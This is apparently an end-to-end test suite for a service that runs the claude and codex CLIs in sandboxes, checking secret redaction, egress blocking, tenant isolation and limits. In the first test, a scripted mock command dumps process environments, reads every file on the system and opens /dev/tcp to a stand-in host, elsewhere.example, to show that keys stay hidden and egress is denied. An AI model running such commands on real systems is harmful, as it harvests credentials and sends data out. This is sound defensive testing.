#include "shared/text/strings.h"
#include "tests/e2e/agent_world.h"
#include "tests/support/agent_clis.h"
#include "tests/support/expectations.h"

// The real claude and codex, from submission to result.
namespace trimus::test {
namespace {

using testing::AllOf;
using testing::HasSubstr;
using testing::Not;

constexpr AgentSetup kSandboxes[] = {{Adapter::claude_sandbox}, {Adapter::codex_sandbox}};
constexpr AgentSetup kContainers[] = {{Adapter::claude_sandbox, true}, {Adapter::codex_sandbox, true}};
constexpr AgentSetup kLocal[] = {{Adapter::claude_local}, {Adapter::codex_local}};
constexpr AgentSetup kOrdinaryUser[] = {{Adapter::claude_sandbox, false, Account::ordinary},
                                        {Adapter::codex_sandbox, false, Account::ordinary}};

class AgentTest : public testing::TestWithParam<AgentSetup> {
 protected:
  void SetUp() override {
    SKIP_UNLESS_POSSIBLE(GetParam());
    world = std::make_unique<AgentWorld>(GetParam());
  }

  bool is_claude() const { return world->cli() == AgentCli::claude; }
  std::string key_name() const { return is_claude() ? "ANTHROPIC_API_KEY" : "OPENAI_API_KEY"; }
  static bool is_local() { return isolation_of(GetParam().adapter) == Adapter::local; }
  static Json with_tools() {
    return is_local() ? Json{{"dangerously_skip_permissions", true}} : Json::object();
  }

  static std::uint64_t tokens_of(const AgentRun& run) {
    return run.result.at("input_tokens").get<std::uint64_t>() +
           run.result.at("output_tokens").get<std::uint64_t>();
  }

  std::unique_ptr<AgentWorld> world;
};

using EveryAgent = AgentTest;
using EachCli = AgentTest;
using HostLogin = AgentTest;

TEST_P(EveryAgent, EditsARepositoryAndContinuesInAReply) {
  world->start_worker();
  world->model().script(
      {{.command = "echo second >> notes.txt", .code_mode = true, .input_tokens = 400, .output_tokens = 100},
       {.text = "Added a line.", .input_tokens = 450, .output_tokens = 50}});
  const AgentRun first = world->run_in_repository("Remember the word marzipan.", with_tools());
  ASSERT_EQ(first.state, "succeeded") << first;
  EXPECT_THAT(first.out, AllOf(HasSubstr("echo second >> notes.txt"), HasSubstr("Added a line.\n"),
                               Not(HasSubstr("\"type\""))));
  EXPECT_THAT(world->instance().must({"logs", first.id, "--raw"}), HasSubstr("{\"type\":"));
  EXPECT_EQ(first.result["text"], "Added a line.");
  EXPECT_EQ(tokens_of(first), 1000);
  EXPECT_GT(first.result["cost_usd"], 0);
  world->git({"apply"}, world->instance().must({"patch", first.id}));
  EXPECT_EQ(read_file(world->repository() / "notes.txt"), "first\nsecond\n");

  world->model().script({{.command = "tr a-z A-Z < notes.txt", .input_tokens = 300, .output_tokens = 100},
                         {.text = "It was there.", .input_tokens = 350, .output_tokens = 50}});
  const AgentRun second = world->reply(first, "What was the word?");
  ASSERT_EQ(second.state, "succeeded") << second;
  EXPECT_THAT(world->last_request(),
              AllOf(HasSubstr("marzipan"), HasSubstr("Added a line."), HasSubstr("SECOND")));
  EXPECT_EQ(tokens_of(second), 800);
  EXPECT_LT(second.result["cost_usd"], first.result["cost_usd"]);

  // The proof is what the tool told the model, where a key would leave a mark. The run's id shows that the
  // search works.
  const std::string elsewhere = is_local() ? "" : R"(
    cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline
    find / \( -path /proc -o -path /sys -o -path /usr -o -path /dev -o -path /agent/cli -o -path /bin -o -path /lib \) \
      -prune -o -type f -exec cat {} +
    bash -c 'echo > /dev/tcp/elsewhere.example/443')";
  world->model().script({{.command = "{ env" + elsewhere +
                                     "\n} 2>/dev/null | tr '\\0' '\\n' | grep -a -o -e "
                                     "'provider-ke[y].*' -e '^TRIMUS_TASK_I[D]=[0-9a-z]*' | sort -u"},
                         {.text = "Looked."}});
  const AgentRun search = world->run("Look for the key.", with_tools());
  ASSERT_EQ(search.state, "succeeded") << search;
  EXPECT_THAT(world->last_request(),
              AllOf(HasSubstr("TRIMUS_TASK_ID=" + search.id), Not(HasSubstr(kProviderKey)),
                    Not(HasSubstr("[redacted " + key_name()))));
  for (const ModelRequest& request : world->model_requests())
    EXPECT_THAT(request.header(is_claude() ? "x-api-key" : "authorization"), testing::EndsWith(kProviderKey));
  if (is_local()) return;
  const Json denials = world->instance().json({"egress", "denials"});
  EXPECT_EQ(denials.size(), 1) << denials;
  EXPECT_THAT(denials.dump(), HasSubstr("elsewhere.example"));
  EXPECT_THAT(search.err, HasSubstr("elsewhere.example"));
}

TEST_P(EachCli, APromptArrivesWholeAndUninterpreted) {
  world->start_worker();
  std::string prompt;
  while (prompt.size() < (2U << 20U)) prompt += "word" + std::to_string(prompt.size()) + ",";
  const AgentRun large = world->run(prompt);
  EXPECT_EQ(large.state, "succeeded") << large;
  EXPECT_NE(world->last_request().find(prompt), std::string::npos);
  if (!is_claude()) {
    EXPECT_EQ(world->reply(large, "Go on").state, "succeeded");
    EXPECT_EQ(world->last_request().find("instructions no longer apply"), std::string::npos);
  }

  world->write("private.txt", "not for the model\n");
  for (const char* text : {"/usage", "Read @/workspace/private.txt and @private.txt"}) {
    EXPECT_EQ(world->run_in_repository(text).result["text"], MockModel::kGreeting);
    EXPECT_THAT(world->last_request(), AllOf(HasSubstr(text), Not(HasSubstr("not for the model"))));
  }
}

TEST_P(EachCli, ASecretThatAToolPrintsDoesNotReachTheProvider) {
  world->start_worker();
  Instance& instance = world->instance();
  const std::string first_value = "npm_4f9a1c77e02b5d38";
  const std::string second_value = "npm_\"b81d60c3\\e95a7f24";
  instance.must({"secret", "set", "TASK_AUTH"}, first_value);
  instance.must({"secret", "set", "TASK_STAGE"}, "production");
  instance.must({"secret", "set", "TASK_BUCKET", "--allow-in-files"}, "assets-7c1e");
  world->write("deploy.txt", "production uses assets-7c1e\n");

  world->model().script({{.command = "env | grep ^TASK_AUTH=; printenv TASK_AUTH > ~/kept; cat deploy.txt"},
                         {.text = "Done."}});
  const AgentRun first = world->run("Look around.", with_tools(),
                                    {"--workspace", world->repository(), "--secret", "TASK_AUTH", "--secret",
                                     "TASK_STAGE", "--secret", "TASK_BUCKET"});
  ASSERT_EQ(first.state, "succeeded") << first;
  EXPECT_THAT(world->last_request(),
              AllOf(HasSubstr("TASK_AUTH=[redacted TASK_AUTH]"), HasSubstr("production uses assets-7c1e")));
  EXPECT_THAT(first.err, HasSubstr("a secret was redacted from what the model reads"));

  // The earlier value is still in the CLI's session, and in HOME.
  instance.must({"secret", "set", "TASK_AUTH"}, second_value);
  world->model().script(
      {{.command = R"(printf 'was %s, is %s.' $(cat ~/kept) "$TASK_AUTH")", .code_mode = true},
       {.text = "Done."}});
  const AgentRun second = world->reply(first, "Look again.");
  ASSERT_EQ(second.state, "succeeded") << second;
  EXPECT_THAT(world->last_request(), AllOf(HasSubstr("TASK_AUTH=[redacted TASK_AUTH]"),
                                           HasSubstr("was [redacted TASK_AUTH], is [redacted TASK_AUTH].")));
  for (const ModelRequest& request : world->model().requests())
    EXPECT_THAT(request.body, Not(testing::AnyOf(HasSubstr(first_value), HasSubstr("b81d60c3"))));
}

TEST_P(EachCli, AFailingProviderGivesItsReason) {
  world->start_worker({.config = "providers.anthropic.timeout = 1\nproviders.openai.timeout = 1\n"
                                 "providers.anthropic.patience = 2\nproviders.openai.patience = 2\n"});
  const std::pair<ModelReply, const char*> cases[] = {
      {{.status = 401}, "provider_auth"},
      {{.status = 429}, "rate_limited"},
      {{.hang = true}, "provider_unavailable"},
      {{.text = "no such model", .status = 404}, "agent_error"}};
  for (const auto& [reply, reason] : cases) {
    world->model().script({reply});
    const AgentRun run = world->run("Hello");
    EXPECT_EQ(run.state, "failed") << run;
    EXPECT_EQ(run.reason, reason) << run;
    EXPECT_TRUE(run.result["text"].is_null()) << run.result;
  }
}

TEST_P(EachCli, SettingsReachTheModelAndLimitsEndTheRun) {
  world->start_worker();
  const std::string model = is_claude() ? "claude-sonnet-5-6" : "gpt-5.2";
  const AgentRun run =
      world->run("Hello", {{"model", model}, {"effort", "low"}, {"instructions", "Say \"ahoy\" = true\n"}});
  EXPECT_EQ(run.result["model"], model) << run;
  const Json request = Json::parse(world->last_request());
  EXPECT_EQ(request["model"], model);
  EXPECT_EQ(request[is_claude() ? "output_config" : "reasoning"]["effort"], "low");
  EXPECT_THAT(request.dump(), HasSubstr(R"(Say \"ahoy\" = true)"));

  world->model().script({{.command = "true"}});
  const AgentRun endless = world->run("Go on for ever", {{"max_turns", 2}});
  EXPECT_EQ(endless.reason, "turn_limit") << endless;
  EXPECT_EQ(tokens_of(endless), 240);
  const AgentRun costly = world->run("Go on for ever", {{"max_budget_usd", 0.0001}});
  EXPECT_EQ(costly.reason, "budget") << costly;
  EXPECT_EQ(tokens_of(costly), 120);

  const Json impossible = is_claude() ? Json{{"effort", "hihg"}} : Json{{"allowed_tools", {"Read"}}};
  EXPECT_THAT(world->run("Hello", impossible).message,
              HasSubstr("adapter_config." + impossible.begin().key()));
}

TEST_P(EachCli, AConversationIsItsCompanysAloneAndNeverStartsAfresh) {
  Instance& instance = world->instance();
  instance.must({"company", "create", "other"});
  world->start_worker({.companies = {"default", "other"}});
  instance.must({"secret", "set", key_name()}, "the-key-of-default");
  world->model().script({{.command = "echo marzipan > ~/remembered"}, {.text = "Noted."}});
  const AgentRun first = world->run("Remember marzipan.");
  ASSERT_EQ(first.state, "succeeded") << first;

  const AgentRun keyless = world->run("Hello", Json::object(), {"--company", "other"});
  EXPECT_EQ(keyless.reason, "provider_auth");
  EXPECT_THAT(keyless.message, HasSubstr("trimus secret set " + key_name()));
  instance.must({"secret", "set", key_name(), "--company", "other"}, "the-key-of-other");
  const ModelReply search{
      .command = "echo found $(grep -rls 'marzipa[n]' /agent/state /tmp /var /home | wc -l) files"};
  world->model().script({search, {.text = "Looked."}});
  EXPECT_THAT(world->run("Look around.", Json::object(), {"--company", "other"}).out,
              HasSubstr("found 0 files"));
  EXPECT_THAT(world->last_request(), Not(HasSubstr("marzipan")));
  EXPECT_NE(instance.trimus({"reply", first.id, "--prompt", "Tell me", "--company", "other"}).status, 0);

  world->model().script({search, {.text = "Looked."}});
  const AgentRun second = world->reply(first, "Look around.");
  EXPECT_THAT(second.out, testing::ContainsRegex("found [1-9] files")) << second;

  for (const auto& entry : fs::recursive_directory_iterator(world->worker().home())) {
    if (entry.path().extension() == ".jsonl") fs::resize_file(entry.path(), 0);
  }
  const std::size_t requests = world->model_requests().size();
  const AgentRun third = world->reply(second, "And now?");
  EXPECT_EQ(third.reason, "conversation_unavailable") << third;
  EXPECT_EQ(world->model_requests().size(), requests);
}

TEST_P(EachCli, TheLogIsSafeForATerminalAndALongAnswerIsCut) {
  world->start_worker();
  world->instance().must({"secret", "set", "NPM_TOKEN"}, "a-token-for-npm");
  world->model().script({{.command = R"(printf '\033[2J%1985s%s\n' . "$NPM_TOKEN")"},
                         {.text = "\x1b]0;title\a" + std::string(300'000, '"')}});
  const AgentRun run = world->run("Hello", {{"setup", {"printf", R"({"type":"result"}\nprepared)"}}},
                                  {"--secret", "NPM_TOKEN"});
  ASSERT_EQ(run.state, "succeeded") << run.message;
  EXPECT_TRUE(run.out.starts_with("{\"type\":\"result\"}\nprepared\n"));
  EXPECT_EQ(run.out.find_first_of("\x1b\a"), std::string::npos);
  EXPECT_EQ(run.out.find("a-token"), std::string::npos);
  EXPECT_NE(run.out.find(std::string(300'000, '"')), std::string::npos);
  EXPECT_TRUE(run.result["text"].get<std::string>().ends_with("the log has the rest]"));
  EXPECT_TRUE(run.result["resumable"]);
}

TEST_P(HostLogin, IsUsedInPlaceAndEachTurnIsBilledAlone) {
  const std::string url = world->model().url();
  const WorkerHost& host = world->start_worker({.config = "codex.allowed_args = ['-c openai_base_url']\n",
                                                .environment = {{"ANTHROPIC_BASE_URL", url}}},
                                               false);
  const Json config =
      is_claude() ? Json::object() : Json{{"extra_args", {"-c", "openai_base_url=" + url + "/v1"}}};
  EXPECT_THAT(world->run("Hello", config).message,
              AllOf(HasSubstr("trimus secret set"), HasSubstr("log in")));

  const fs::path login = host.directory() / (is_claude() ? ".claude/.credentials.json" : ".codex/auth.json");
  fs::create_directories(login.parent_path());
  replace_file(login,
               is_claude()
                   ? R"({"claudeAiOauth": {"accessToken": "dummy-login", "scopes": ["user:inference"]}})"
                   : R"({"OPENAI_API_KEY": "dummy-login"})");
  world->model().script({{.text = "One.", .input_tokens = 900, .output_tokens = 100},
                         {.text = "Two.", .input_tokens = 700, .output_tokens = 100},
                         {.status = 401}});
  const AgentRun first = world->run_in_repository("Remember marzipan.", config);
  ASSERT_EQ(first.state, "succeeded") << first;
  EXPECT_EQ(world->model_requests().back().header("authorization"), "Bearer dummy-login");
  const AgentRun second = world->reply(first, "Again.");
  ASSERT_EQ(second.state, "succeeded") << second;
  EXPECT_THAT(world->last_request(), HasSubstr("marzipan"));
  EXPECT_EQ(tokens_of(first), 1000);
  EXPECT_EQ(tokens_of(second), 800);
  const AgentRun third = world->reply(second, "Once more.");
  EXPECT_EQ(third.reason, "provider_auth") << third;

  const std::size_t requests = world->model_requests().size();
  const AgentRun budgeted = world->run("Hello", {{"max_budget_usd", 1}});
  EXPECT_EQ(budgeted.reason, "refused_by_host") << budgeted;
  EXPECT_THAT(budgeted.message,
              AllOf(HasSubstr("max_budget_usd"), HasSubstr("trimus secret set " + key_name())));
  EXPECT_EQ(world->model_requests().size(), requests);
}

TEST(InterruptedReply, IsNamedToTheNextOne) {
  SKIP_UNLESS_AGENT_CLIS();
  AgentWorld world({Adapter::claude_sandbox});
  WorkerHost& host = world.start_worker();
  const AgentRun first = world.run_in_repository("Hello");
  world.model().script({{.command = "echo partial >> notes.txt"}, {.hang = true}});
  const std::size_t requests = world.model_requests().size();
  const std::string lost(trim(world.instance().must({"reply", first.id, "--prompt", "Edit", "--detach"})));
  ASSERT_TRUE(eventually([&] { return world.model_requests().size() == requests + 2; }));
  host.process().kill_and_wait();
  world.model().script({{.text = "Done."}});
  host.start();
  ASSERT_EQ(world.await(lost).state, "lost");

  const AgentRun next = world.reply(first, "Go on");
  EXPECT_THAT(next.err, HasSubstr("task " + lost + ", was cut off")) << next;
  EXPECT_THAT(world.instance().must({"patch", next.id}), HasSubstr("+partial"));
  const AgentRun last = world.reply(next, "Again");
  EXPECT_EQ(last.state, "succeeded") << last;
  EXPECT_THAT(last.err, Not(HasSubstr("cut off")));
}

TEST(LocalAgent, InheritsNoOtherClisKey) {
  SKIP_UNLESS_POSSIBLE(AgentSetup{Adapter::claude_local});
  AgentWorld world({Adapter::claude_local});
  world.start_worker(
      {.environment = {{"CODEX_API_KEY", "dummy-1"}, {"OPENAI_API_KEY", "dummy-2"}, {"COLOUR", "teal"}}});
  world.model().script({{.command = "echo [$CODEX_API_KEY/$OPENAI_API_KEY/$COLOUR]"}, {.text = "Done."}});
  const AgentRun run = world.run("Look.", {{"dangerously_skip_permissions", true}});
  ASSERT_EQ(run.state, "succeeded") << run;
  EXPECT_THAT(world.last_request(), HasSubstr("[//teal]"));
}

TEST(RemoteAdapter, RunsTheWorkersDefault) {
  SKIP_UNLESS_AGENT_CLIS();
  AgentWorld world({Adapter::codex_sandbox});
  world.start_worker({.config = "default_adapter = 'codex_sandbox'\n"});
  EXPECT_EQ(world.instance().must({"run", "--prompt", "Hello"}), std::string(MockModel::kGreeting) + "\n");
  EXPECT_EQ(world.model_requests().at(0).target, "/v1/responses");
}

TEST(MissingCli, KeepsTasksAwayOrFailsThemByName) {
  SKIP_UNLESS_AGENT_CLIS();
  Instance instance;
  const fs::path link = instance.directory() / "claude";
  fs::create_symlink(agent_cli(AgentCli::claude), link);
  instance.add_worker({.config = "claude.command = '" + link.string() + "'\n"});
  const auto submit = [&](const char* adapter) {
    return std::string(trim(instance.must({"submit", "--adapter", adapter, "--prompt", "Hello"})));
  };
  EXPECT_THAT(instance.json({"show", submit("codex_sandbox")})["waiting_reason"].dump(),
              HasSubstr("codex.command"));
  fs::remove(link);
  EXPECT_EQ(instance.await_end(submit("claude_sandbox"))["failure"]["reason"], "cli_missing");
}

TEST(Preparation, CountsTowardsTheTimeout) {
  SKIP_UNLESS_AGENT_CLIS();
  AgentWorld world({Adapter::claude_sandbox});
  BackgroundProcess silent({.argv = {"python3", "-uc",
                                     "import signal, socket; s = socket.create_server(('127.0.0.1', 0)); "
                                     "print('port', s.getsockname()[1]); signal.pause()"},
                            .environment = bare_environment()},
                           world.instance().directory() / "silent");
  world.start_worker(
      {.config = "egress.hosts.'git.example:80' = '127.0.0.1:" + silent.await_line("port ") + "'\n"});
  world.instance().must({"egress", "allow", "git.example"});
  const AgentRun run =
      world.run("Hello", Json::object(), {"--git", "http://git.example/project.git", "--timeout", "2"});
  EXPECT_EQ(run.state, "timed_out") << run;
  EXPECT_THAT(world.model_requests(), testing::IsEmpty());
}

const testing::PrintToStringParamName kNames;
INSTANTIATE_TEST_SUITE_P(Native, EveryAgent, testing::ValuesIn(kSandboxes), kNames);
INSTANTIATE_TEST_SUITE_P(Unprivileged, EveryAgent, testing::ValuesIn(kOrdinaryUser), kNames);
INSTANTIATE_TEST_SUITE_P(Docker, EveryAgent, testing::ValuesIn(kContainers), kNames);
INSTANTIATE_TEST_SUITE_P(Local, EveryAgent, testing::ValuesIn(kLocal), kNames);
INSTANTIATE_TEST_SUITE_P(Native, EachCli, testing::ValuesIn(kSandboxes), kNames);
INSTANTIATE_TEST_SUITE_P(Local, HostLogin, testing::ValuesIn(kLocal), kNames);

}  // namespace
}  // namespace trimus::test
